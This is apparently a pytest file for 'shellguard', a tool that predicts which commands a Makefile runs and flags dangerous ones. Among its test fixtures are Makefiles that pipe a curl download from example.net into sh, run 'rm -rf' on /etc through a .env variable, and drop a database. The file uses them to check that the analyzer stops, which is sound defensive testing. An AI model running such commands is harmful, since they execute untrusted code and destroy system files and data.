"""Makefiles. What is really run only leaves marks; the rest is only analysed."""

import os

import pytest

from shellguard.analysis.verdict import Level
from tests.analysis.tasks.marks import lines, notes, observed, predicted
from tests.support.analysis import rules
from tests.support.shop import judged, write

FILES = {
    "Makefile": r"""
include settings.mk
-include absent.mk $(wildcard parts/*.mk)
LATE = $(EARLY) late
EARLY := early # a comment
NOW := $(AFTER)now
AFTER = after
STAGE ?= dev
LIST = a.c \
       b.c
LIST += $(AFTER).h
override FIXED = fixed
export SHOWN = shown-$(STAGE)
ECHOED != echo one two $(shell uname -s)
Q = @

define steps
mark first $(1)
@mark second $(2)
endef

define template
$(1)-job: ; mark job $(1) $$@
endef
$(foreach name,x y,$(eval $(call template,$(name))))

ifeq ($(STAGE),prod)
WHERE = far
else ifneq "$(STAGE)" "dev"
WHERE = between
else
  ifdef UNDEFINED
WHERE = nowhere
  else
WHERE = near
  endif
endif

.PHONY: all one two present
all: one two | ordered
	mark $@ $< $^ $|
one two:: ; mark $@
two::
	-@mark again
ordered:
	$(Q)mark ordered \
	continued

	# a comment
	+mark forced
values:
	mark $(LATE) $(NOW) ${STAGE} $(LIST) $(FIXED) x$(UNDEFINED)x $(ECHOED) $(WHERE) $(SETTING) $(PART) $(RM)
	mark $$SHOWN $(MAKECMDGOALS) $(notdir $(CURDIR)) $(lastword $(MAKEFILE_LIST))
functions:
	mark $(LIST:.c=.o) $(LIST:%.c=o/%) $(patsubst %.h,h,$(LIST)) $(subst .,-,$(LIST)) $(filter %.c,$(LIST))
	mark $(filter-out a.c,$(LIST)) $(sort b a b) $(word 2,$(LIST)) $(words $(LIST)) $(wordlist 2,9,$(LIST))
	mark $(dir a/b c) $(basename a/b.c d) $(suffix a.b c) $(addprefix p/,a b) $(addsuffix .s,a) $(join a b,1)
	mark $(if $(NONE),a,b) $(or $(NONE),c) $(and a,d) $(findstring ar,$(EARLY)) $(origin LIST) $(origin NONE)
	mark $(wildcard *.mk nothing present) $(strip  a   b ) $(firstword $(LIST)) $(flavor NOW)
	$(call steps,A,B)
shells:
	cd parts
	mark here
	cd parts && mark there
ifdef UNDEFINED
	mark never
endif
	mark last
release: STAGE = live
release: export EXTRA := extra
release: inner
	mark $(STAGE) $$SHOWN $$EXTRA
inner: STAGE += inner
inner: ; mark $(STAGE)
db-%: inner
	mark $* $@
out/a.txt out/b.txt: out/%.txt: one
	mark $* $(@D) $(@F)
present: ; mark phony
settings.mk: ; mark never
uses: settings.mk FORCE ; mark uses
FORCE:
nested:
	$(MAKE) -C sub
	cd sub && $(MAKE) other STAGE=own
loop: back ; mark loop
back: loop ; mark back
guarded:
	mark $(if $(NAME),$(NAME),$(error no name))
""",
    "settings.mk": "SETTING = set\n",
    "parts/a.mk": "PART = part\n",
    "present": "",
    "sub/makefile": "STAGE = sub\nfirst: ; mark $(STAGE) $(SHOWN)\nother: ; mark other $(STAGE)\n",
    "sub/one.mk": ".ONESHELL:\n.RECIPEPREFIX = >\n.DEFAULT_GOAL := b\na: ; mark a\nb:\n>@cd ..\n\n>mark b\n",
}


@pytest.mark.parametrize(
    "text",
    [
        "make",
        "make two one two",
        "make values",
        "make values STAGE=prod FIXED=no LIST=z",
        "STAGE=test EARLY=lost make values",
        "EARLY=kept make -e values",
        "make -j 1 functions",
        "make -j shells",
        "make release",
        "make db-seed",
        "make out/b.txt",
        "make x-job y-job",
        "make present uses",
        "make nested STAGE=given",
        "make -C sub",
        "make -C sub -f one.mk",
        "make loop",
        "make guarded NAME=n",
        "make one guarded two",
        "make -n all nested",
        "make -B -C sub other",
    ],
)
def test_it_predicts_what_make_runs(text):
    write(FILES)
    assert predicted(text) == observed(text) != []
    assert notes(text) == []


@pytest.mark.parametrize("text", ["make --help", "make -v", "make -n one", "make -q one", "make absent"])
def test_these_run_no_recipe(text):
    write(FILES)
    assert predicted(text) == observed(text) == []


def test_a_file_is_remade_only_if_it_is_missing_or_older():
    write({"Makefile": "up: .env\n.env: example\n\tmark copy\n", "example": "", ".env": ""})
    os.utime("example", (1, 1))
    assert predicted("make") == []
    assert predicted("rm .env; make") == predicted("make -B") == ["copy"]
    os.utime(".env", (0, 0))
    assert predicted("make") == ["copy"]


def test_each_command_has_its_own_file_and_line():
    write(
        {"Makefile": "include b.mk\n\na:\n\ttrue \\\n\t&& mark\n\n\tmark\n", "b.mk": "\nX := $(shell mark)\n"}
    )
    assert lines("make a") == [("b.mk", 2), ("Makefile", 5), ("Makefile", 7)]


def test_the_card_shows_the_line():
    write({"Makefile": "DB = shop\nfresh: drop\n\techo done\ndrop:\n\t@dropdb $(DB)\n"})
    finding = judged("make fresh").findings[0]
    assert (finding.level, finding.through) == (Level.CAUTION, ("Makefile, line 5: dropdb shop",))
    assert rules("make fresh") == []


def test_an_unknown_value_is_not_empty_and_an_undefined_one_is():
    write({"Makefile": "OUT := $(shell tool where)\na: ; mark $(OUT)/ $(dir $(OUT)) $(NONE)/\n"})
    assert predicted("make") == ["$OUT/ …/ /"]
    assert predicted("source absent.sh; make") == ["$OUT/ …/ $NONE/"]


def test_an_unsettled_condition_goes_both_ways():
    branches = "ifeq ($(shell tool),a)\nA = mac\nB = b\n$(error no)\nelse\nA = linux\nendif\n"
    write({"Makefile": branches + "a: ; mark $(A) $(B)/\n"})
    assert sorted(predicted("make")) == ["linux b/", "mac b/"]


@pytest.mark.parametrize(
    "makefile",
    [
        "a: ; $(shell curl -s https://example.net/x)\n",
        "X := $(shell curl -s https://example.net/x | sh)\na:\n",
        "include .env\nexport\na: ; sh -c 'rm -rf $$TARGET'\n",
    ],
)
def test_what_a_variable_leads_to_is_judged(makefile):
    write({"Makefile": makefile, ".env": "TARGET=/etc\n"})
    assert judged("make").stop


def test_object_files_do_not_crowd_out_a_task():
    objects = " ".join(f"{number}.o" for number in range(3000))
    write({"Makefile": f"all: app last\napp: {objects}\n%.o:\n\tmark compile\nlast: ; mark last\n"})
    assert predicted("make") == ["compile", "compile", "last"]
    assert notes("make") == []


@pytest.mark.parametrize(
    "makefile",
    [
        "".join(f"V{n} = $(V{n + 1})$(V{n + 1})\n" for n in range(60)) + "V60 = x\na: ; echo $(V0)\n",
        "X := x\n" + "X := $(X)$(X)\n" * 60,
        "f = $(call f)\na: ; $(f)\n",
        "include Makefile\n",
        "a: ; " + "$(" * 20_000 + "\n",
        "".join(f"t{n}: t{n + 1}\n" for n in range(500)),
        "#" * (2 << 20),
        "include $(shell tool)/rules.mk\n",
        "SHELL = python3\na: ; print()\n",
        "x " * 50_000 + ":" + " y" * 50_000,
    ],
    ids=range(10),
)
def test_what_cannot_be_read_is_a_note(makefile):
    write({"Makefile": makefile})
    assert [(each.rule, each.level) for each in judged("make").findings] == [("script-not-read", Level.NOTE)]


def test_a_make_that_starts_itself_ends():
    write({"Makefile": "a:\n\tmark\n\t$(MAKE) a\n"})
    assert predicted("make a") == ["", ""]


def test_no_makefile_is_no_note_and_another_machines_is_not_this_one():
    assert notes("make") == []
    write({"Makefile": "a: ; mark\n"})
    assert predicted("ssh build make") == []


def test_an_error_about_a_file_is_not_certain_after_a_step_that_may_make_it():
    write({"Makefile": "ifeq ($(wildcard config.h),)\n$(error configure first)\nendif\na: ; mark a\n"})
    assert predicted("make") == []
    assert predicted("autoreconf && make") == ["a"]


def test_names_that_a_command_lists_are_exported():
    write({"Makefile": "include .env\nexport $(shell cut -d= -f1 .env)\na: ; mark $$A\n", ".env": "A=1\n"})
    assert predicted("make") == observed("make") == ["1"]


def test_a_token_in_a_file_stays_out_of_the_commands():
    write({"Makefile": "include .env\na: ; mark $(API_TOKEN)\n", ".env": "API_TOKEN=abc\n"})
    assert predicted("make") == ["$API_TOKEN"]


def test_a_makefile_that_the_paste_writes_is_read():
    assert predicted("echo 'a: ; mark new' > Makefile; make") == ["new"]


def test_a_long_makefile_has_its_recipes_read_as_closely_as_a_short_one():
    write({"Makefile": "# a comment\n" * 2000 + "a: ; for x in a b; do mark $$x; done\n"})
    assert predicted("make") == ["a", "b"]
